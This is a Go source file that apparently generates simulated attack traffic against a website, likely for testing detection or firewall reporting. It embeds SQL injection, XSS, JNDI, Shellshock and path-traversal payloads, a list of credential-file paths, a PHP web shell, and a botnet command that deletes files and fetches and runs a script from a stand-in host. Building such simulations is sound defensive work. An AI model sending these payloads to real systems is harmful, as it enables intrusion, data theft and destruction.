package traffic

import (
	"fmt"
	"net/http"
	"time"
)

func (s *scene) sqlPayload() string {
	n := s.number(1000, 9999)
	return s.oneOf(
		fmt.Sprintf("1' AND %d=%d-- %s", n, n, s.token(4)),
		fmt.Sprintf("-%d UNION ALL SELECT NULL,NULL,table_name FROM information_schema.tables#", n),
		fmt.Sprintf("1') AND SLEEP(5) AND ('%d'='%d", n, n),
		"1';WAITFOR DELAY '0:0:5'--",
		fmt.Sprintf("x' OR '%d'='%d", n, n),
	)
}

func (s *scene) scriptPayload() string {
	return s.oneOf(
		fmt.Sprintf(`"><script>alert(%d)</script>`, s.number(1, 9999)),
		`<img src=x onerror=alert(document.cookie)>`,
		`<script src="//`+s.token(6)+`.example/c.js"></script>`,
		fmt.Sprintf(`<svg onload=alert(%d)>`, s.number(1, 9999)),
	)
}

// privatePaths are what scanners ask of every site.
var privatePaths = []string{
	"/.env", "/.git/config", "/.aws/credentials", "/actuator/env", "/actuator/heapdump", "/phpinfo.php",
	"/wp-config.php.bak", "/backup.sql", "/server-status", "/phpmyadmin/index.php", "/cgi-bin/luci",
}

// attackKinds are the attacks and the noise.
var attackKinds = []Kind{
	// Thirty scanners ask for one file. Five were redirected from the front page first.
	{"env-scanners", Attack, func(s *scene) {
		for i, c := range s.strangers(30, "") {
			scan := s.arrive(c).quickly()
			if i < 5 {
				scan.get("/").answered(http.StatusMovedPermanently)
			}
			scan.get("/.env").answered(http.StatusNotFound)
		}
	}},
	// Four scanners are redirected wherever they go.
	{"redirected-scanners", Attack, func(s *scene) {
		for _, c := range s.strangers(4, "") {
			scan := s.arrive(c).quickly()
			for _, path := range []string{"/", "/actuator/env", "/actuator/heapdump", "/actuator/gateway/routes"} {
				scan.get(path).answered(http.StatusMovedPermanently)
			}
		}
	}},
	// A single-page application answers 200 to anything, scanners included.
	{"catch-all-page", Attack, func(s *scene) {
		for _, c := range s.strangers(14, "") {
			scan := s.arrive(c).quickly()
			scan.get("/")
			for range s.number(1, 6) {
				scan.get(s.oneOf(privatePaths...))
			}
		}
	}},
	// A tool with a browser's User-Agent works on a parameter that customers use.
	{"sql-injection-tool", Attack, func(s *scene) {
		for _, c := range s.visitors(30) {
			s.arrive(c).get("/product").query("id", fmt.Sprint(s.number(1, 500)))
		}
		attack := s.arrive(s.strangers(1, "")[0]).quickly()
		for i := range 200 {
			value := s.sqlPayload()
			if i%10 == 0 {
				value = "17"
			}
			attack.get("/product").query("id", value).answered(pick(s.random, 200, 200, 200, 500))
		}
	}},
	// Sixty home addresses each send one injection to a real page, which answers 200.
	{"distributed-injection", Attack, func(s *scene) {
		for _, c := range s.visitors(30) {
			s.arrive(c).get("/catalog").query("sort", "price")
		}
		for _, c := range s.strangers(60, "") {
			s.arrive(c).get("/catalog").query("sort", s.sqlPayload())
		}
	}},
	// Many addresses put a JNDI lookup in a header, for pages that answer as usual.
	{"jndi-spray", Attack, func(s *scene) {
		for _, c := range s.strangers(25, "") {
			scan := s.arrive(c).quickly()
			for _, path := range []string{"/", s.page()} {
				scan.get(path).header(s.oneOf("X-Api-Version", "Referer"), "${jndi:ldap://"+s.token(10)+".oast.example/a}")
			}
		}
	}},
	// A scanner that gives its name tries everything, and crawls real pages too.
	{"named-scanner", Attack, func(s *scene) {
		scan := s.arrive(s.strangers(1, "Mozilla/5.00 (Nikto/2.5.0)")[0]).quickly()
		scan.browse(20)
		for range 100 {
			scan.get("/" + s.token(4) + s.oneOf(privatePaths...)).answered(http.StatusNotFound)
			scan.get(s.page()).query(s.oneOf("q", "page", "file"), s.oneOf(s.scriptPayload(), "../../../../etc/passwd"))
		}
	}},
	// One of the site's own visitors tries scripts and SQL in their profile.
	{"customer-turns-attacker", Attack, func(s *scene) {
		visit := s.arrive(s.visitors(1)[0])
		visit.get("/account")
		for range 12 {
			visit.post("/account/profile").field(s.oneOf("name", "city", "phone"), s.oneOf(s.scriptPayload(), s.sqlPayload())).answered(pick(s.random, 200, 400, 422))
		}
	}},
	// Three addresses try to leave the folder of a download that customers use.
	{"path-traversal", Attack, func(s *scene) {
		for _, c := range s.visitors(20) {
			s.arrive(c).get("/download").query("file", "manual.pdf")
		}
		for _, c := range s.strangers(3, "") {
			attack := s.arrive(c).quickly()
			attack.get("/download").query("file", "manual.pdf")
			for _, file := range []string{"../config.yml", "../../app/settings.py", "../../../../etc/passwd", "php://filter/resource=index.php"} {
				attack.get("/download").query("file", file).answered(pick(s.random, 400, 404, 500))
			}
		}
	}},
	// Infected routers send one exploit, the same from everywhere, all week.
	{"router-botnet", Attack, func(s *scene) {
		for _, c := range s.strangers(70, "Hello, world") {
			s.arrive(c).get("/setup.cgi").query("cmd", "cd /tmp;rm -rf *;wget http://bot.example/m;sh m").answered(http.StatusNotFound)
		}
	}},
	// An old exploit in the User-Agent, sent to the front page, which answers 200.
	{"shellshock", Attack, func(s *scene) {
		for _, c := range s.strangers(12, "-") {
			for range s.number(1, 3) {
				s.arrive(c).get("/").header("User-Agent", "() { :; }; /bin/bash -c 'id'")
			}
		}
	}},
	// Spam programs fetch a contact form and post links, which it accepts.
	{"form-spam", Attack, func(s *scene) {
		for _, c := range s.visitors(10) {
			s.arrive(c).post("/contact").field("message", "Do you ship abroad?").answered(http.StatusFound)
		}
		for _, c := range s.strangers(18, "") {
			spam := s.arrive(c).quickly()
			spam.get("/contact")
			spam.post("/contact").field("message", `Cheap pills <a href="http://`+s.token(7)+`.example">here</a> [url=http://pills.example]`).answered(http.StatusFound)
		}
	}},
	// Scripts raise 3,000 events that XC only reports.
	{"reported-bots", Attack, func(s *scene) {
		for _, c := range s.strangers(30, "python-requests/2.32.3") {
			s.arrive(c).browse(100)
		}
	}},
	// Scanners of the whole internet send requests that are not proper HTTP.
	{"protocol-junk", Attack, func(s *scene) {
		for _, c := range s.strangers(35, "-") {
			scan := s.arrive(c)
			if s.oneIn(2) {
				scan.send(s.oneOf("PROPFIND", "TRACK", "DEBUG"), "/").violation("VIOL_METHOD", "request").answered(http.StatusMethodNotAllowed)
			} else {
				scan.get("/").violation("VIOL_HTTP_PROTOCOL", "request").answered(http.StatusBadRequest)
			}
		}
	}},
	// A person browses like any other, and tries a few things by hand on each of three visits.
	{"patient-attacker", Attack, func(s *scene) {
		attacker := s.strangers(1, "")[0]
		for range 3 {
			visit := s.arrive(attacker)
			visit.browse(12)
			visit.get("/search").query("q", s.scriptPayload())
			visit.get("/orders").query("id", s.sqlPayload()).answered(http.StatusInternalServerError)
			visit.get(s.oneOf(privatePaths...)).answered(http.StatusNotFound)
		}
	}},
	// One machine scans from an office whose other people use the site all week.
	{"scanner-in-an-office", Attack, func(s *scene) {
		for i, when := range s.every(2 * time.Hour) {
			s.arriveAt(newClient("203.0.113.240", browsers[i%len(browsers)]), when).browse(5)
		}
		scan := s.arrive(newClient("203.0.113.240", "python-requests/2.32.3")).quickly()
		for _, path := range privatePaths {
			scan.get(path).answered(http.StatusNotFound)
		}
	}},
	// Eight addresses try to get past the sign-in form, which answers each with itself.
	{"login-bypass", Attack, func(s *scene) {
		for _, c := range s.visitors(30) {
			s.arrive(c).post("/login").field("username", "pat").answered(http.StatusFound)
		}
		for _, c := range s.strangers(8, "") {
			attack := s.arrive(c).quickly()
			attack.get("/login")
			for _, name := range []string{"admin'--", "admin' or '1'='1", "' or 1=1#"} {
				attack.post("/login").field("username", name)
			}
		}
	}},
	// A known campaign posts a web shell to plug-ins that the site does not have.
	{"web-shell-campaign", Attack, func(s *scene) {
		for _, c := range s.strangers(9, "") {
			attack := s.arrive(c).quickly()
			attack.get("/")
			attack.get("/robots.txt")
			upload := attack.post("/plugins/" + s.oneOf("file-manager", "slider", "forms") + "/upload.php").answered(http.StatusNotFound)
			upload.field("file", `<?php system($_GET["c"]); ?>`)
			upload.Campaigns = []string{"PHP web shell upload"}
		}
	}},
	// One scanner takes a new address of its IPv6 /64 for each request to a real page.
	{"rotating-ipv6", Attack, func(s *scene) {
		for _, when := range s.every(90 * time.Minute) {
			c := newClient(fmt.Sprintf("2001:db8:e001:7::%x", s.number(1, 0xffff)), browsers[0])
			s.arriveAt(c, when).get(s.page()).query("lang", s.oneOf("../../../../etc/passwd", "../../windows/win.ini", "{{7*7}}"))
		}
	}},
}
